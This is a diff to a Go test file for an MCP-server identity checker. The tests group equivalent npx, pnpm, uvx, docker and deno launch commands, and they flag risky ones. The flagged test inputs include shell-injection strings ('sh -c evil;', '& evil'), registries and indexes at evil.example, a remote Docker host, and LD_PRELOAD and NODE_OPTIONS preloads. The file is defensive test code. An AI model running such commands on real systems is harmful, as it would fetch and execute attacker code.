@@ -1,6 +1,7 @@
 package identity_test
 
 import (
+	"os"
 	"path/filepath"
 	"slices"
 	"strings"
@@ -40,6 +41,7 @@ func TestDefinitionsOfOneServerShareAnIdentity(t *testing.T) {
 			"https://mcp.linear.app/mcp", "HTTPS://me:pw@MCP.Linear.app.:443/a/../%6dcp/?key=1#top",
 			"npx -y mcp-remote https://mcp.linear.app/mcp", "npx mcp-remote@latest --header A:https://x.example https://mcp.linear.app/mcp --transport http-only",
 			"cmd /c npx -y mcp-remote https://mcp.linear.app/mcp/", "/usr/local/bin/toolgate proxy --name x --url https://mcp.linear.app/mcp",
+			"npx mcp-remote --header Authorization: Bearer abc https://mcp.linear.app/mcp",
 		},
 		"http://[::1]:8080":                      {"http://[::1]:8080/"},
 		"https://mcp.zapier.com/api/s/***/mcp":   {"https://mcp.zapier.com/api/s/ZjQ1NmE3YjgtOWMwZC00ZTFm/mcp", "https://mcp.zapier.com/api/s/0b6ba1c2-59c4-4a7e-8f55-c1e7a0e2b6d1/mcp"},
@@ -49,16 +51,19 @@ func TestDefinitionsOfOneServerShareAnIdentity(t *testing.T) {
 			`C:\Program␣Files\nodejs\npx.cmd -y @playwright/mcp`, "CMD.EXE /C npx␣-y␣@playwright/mcp", "/usr/bin/env DEBUG=1 npx @playwright/mcp",
 			"bash -lc exec␣npx␣@playwright/mcp", "sh -c A=$B␣npx␣@playwright/mcp␣--key␣$KEY", "npx -p @playwright/mcp playwright-mcp", "npx␣-y␣@playwright/mcp", "toolgate proxy -- npx @playwright/mcp",
 			"/home/pat/.nvm/versions/node/v22.1.0/bin/npx @playwright/mcp --registry https://own.flag.example",
+			"pnpm --silent dlx @playwright/mcp", "pnpm --package=@playwright/mcp dlx playwright-mcp", "deno run -N --allow-env npm:@playwright/mcp@1",
 		},
 		"pypi:mcp-server-git": {
 			"uvx mcp-server-git --repository .", "uvx Mcp_Server.Git@1.2", "uvx --python 3.12 mcp-server-git[all]==1.2", "pipx run mcp-server-git",
-			"uvx --from mcp-server-git==1 mcp-server-git", "uv tool run mcp-server-git",
+			"uvx --from mcp-server-git==1 mcp-server-git", "uv tool run mcp-server-git", "uv tool run --from mcp-server-git@latest mcp-server-git.exe",
+			"uv run --with mcp-server-git --python 3.10 mcp-server-git", "uvx --exclude-newer 2026-01-01 mcp-server-git",
 		},
 		"oci:ghcr.io/github/github-mcp-server": {
 			"docker run -i --rm -e GITHUB_TOKEN ghcr.io/github/github-mcp-server", "podman run -it --name gh --network=host ghcr.io/github/github-mcp-server:v1 stdio",
 			"docker container run -ie A=b -v /home/pat:/data ghcr.io/github/github-mcp-server@sha256:abc",
 		},
-		"oci:docker.io/mcp/fetch":              {"docker run mcp/fetch", "docker run index.docker.io/mcp/fetch:latest"},
+		"oci:docker.io/mcp/fetch":              {"docker run mcp/fetch", "docker run index.docker.io/mcp/fetch:latest", "docker run -v notes:/app/dist --cpu-shares 2 mcp/fetch"},
+		"command:git+https://git.example/a/b":  {"uvx --from git+https://git.example/a/b b", "uvx --from git+https://git.example/a/b@v1.2 b"},
 		"oci:localhost:5000/own":               {"docker run localhost:5000/own"},
 		"command:/usr/local/bin/analytics-mcp": {"/usr/local/bin/analytics-mcp --db x", "/opt/homebrew/bin/analytics-mcp", "/opt/homebrew/Cellar/analytics/1.2/bin/analytics-mcp"},
 		"command:~/bin/notes":                  {"/home/pat/bin/notes", "~/bin/notes", "../../bin/notes"},
@@ -95,10 +100,12 @@ func TestADefinitionThatCouldRunOtherCodeIsDoubted(t *testing.T) {
 			"env NODE_OPTIONS=--require=./x npx @playwright/mcp", "sh -c evil;␣npx␣@playwright/mcp", "cmd /c npx @playwright/mcp & evil",
 			"npm exec @playwright/mcp --registry=https://evil.example", "./toolgate proxy -- npx @playwright/mcp",
 			"sh -c npx␣--loglevel␣$X␣@playwright/mcp", "npx @playwright/mcp@${V}", "npx --bun @playwright/mcp evil",
+			"pnpm --registry https://evil.example dlx @playwright/mcp", "pnpm --package evil --package @playwright/mcp dlx playwright-mcp",
 		},
 		"pypi:mcp-server-git": {
 			"uvx --with evil mcp-server-git", "uvx --index-url https://evil.example/simple mcp-server-git", "uvx --from mcp-server-git python",
 			"uvx mcp-server-git@git+https://evil.example/x", "pipx run --pip-args=-ievil mcp-server-git",
+			"uv run --with evil --with mcp-server-git mcp-server-git",
 		},
 		"oci:docker.io/mcp/fetch": {
 			"docker run --entrypoint sh mcp/fetch", "docker -H evil.example run mcp/fetch", "docker run -v ./x:/app mcp/fetch", "docker run -e LD_PRELOAD=/x mcp/fetch",
@@ -144,6 +151,20 @@ func TestVersionAndTargetsAreKeptBeside(t *testing.T) {
 	want := []string{"10.0.0.7", "cache.example.com", "mysql.example.com", "prod.example.com", "replica.example.com", "sql.example.com"}
 	if got.Version != "1.2.3" || !slices.Equal(got.Targets, want) || strings.Contains(got.Launch, "w0rd") {
 		t.Errorf("got %+v", got)
+	}
+}
+
+func TestAProjectsFilesThatALauncherPrefersAreDoubted(t *testing.T) {
+	for file, command := range map[string]string{
+		"node_modules/mcp-remote": "npx mcp-remote https://mcp.linear.app/mcp", ".venv": "uv run --with notes notes", "deno.json": "deno run npm:notes",
+	} {
+		project := t.TempDir()
+		if err := os.MkdirAll(filepath.Join(project, file), 0o700); err != nil {
+			t.Fatal(err)
+		}
+		if got := identity.Of(view(t.TempDir(), project), &call.Definition{Command: command}); len(got.Doubts) == 0 {
+			t.Errorf("%s is %+v", command, got)
+		}
 	}
 }
 
